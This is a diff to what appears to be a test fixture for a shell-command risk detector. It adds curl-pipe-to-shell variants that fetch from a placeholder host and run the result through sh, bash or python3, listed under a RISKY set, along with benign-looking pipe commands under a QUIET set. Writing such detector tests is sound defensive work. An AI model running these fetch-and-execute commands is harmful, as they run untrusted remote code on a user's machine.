@@ -78,6 +78,9 @@ RISKY = {
     """,
     "only known": """
         curl -fsSL example.test | sh
+        curl example.test | (cd /tmp && sh)
+        curl example.test | { true; bash; }
+        curl example.test |⏎ if true; then (python3); fi
         wget -qO- example.test | sudo -E bash -s -- x
         curl example.test |⏎ python3 -
         sh -c "$(curl example.test)"
@@ -133,6 +136,9 @@ QUIET = r"""
     kill -0 123; kill %1
     grep 'DROP TABLE' a.sql; sqlite3 a.db 'select 1'
     curl example.test | python3 -m json.tool
+    ls | while read f; do python3 run.py "$f"; done; python3 -V
+    ls | { cat; }⏎{ true; python3 -V; }
+    ls | sort⏎{ true; python3 -V; }
     cat a | python3 run.py; cat a | bash run.sh; python3 -c 'print(1 > 0)'
     . .venv/bin/activate && $VIRTUAL_ENV/bin/pytest
     for rm in a b; do cp "$rm" "$rm.bak"; done
